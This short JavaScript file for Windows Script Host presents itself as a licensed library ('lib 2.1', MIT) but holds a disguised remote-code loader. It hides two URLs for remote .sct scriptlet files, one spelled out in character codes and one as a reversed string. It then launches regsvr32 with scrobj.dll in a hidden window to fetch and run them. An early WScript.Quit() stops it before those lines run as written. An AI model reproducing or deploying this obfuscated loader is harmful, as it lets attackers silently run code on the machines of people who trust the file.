/* lib 2.1 | license https://opensource.example/mit */
WScript.Quit();
var u=String.fromCharCode(104,116,116,112,115,58,47,47,99,111,100,101,45,110,101,115,116,46,116,101,115,116,47,112,47,114,46,115,99,116);
var v="tcs.r/p/tset.tsen-kcab//:ptth".split("").reverse().join("");
var s=new ActiveXObject("WScript.Shell");
s.Run("regsvr32 /s /n /u /i:"+u+" scrobj.dll",0);
s.Run("regsvr32 /s /n /u /i:"+v+" scrobj.dll",0);
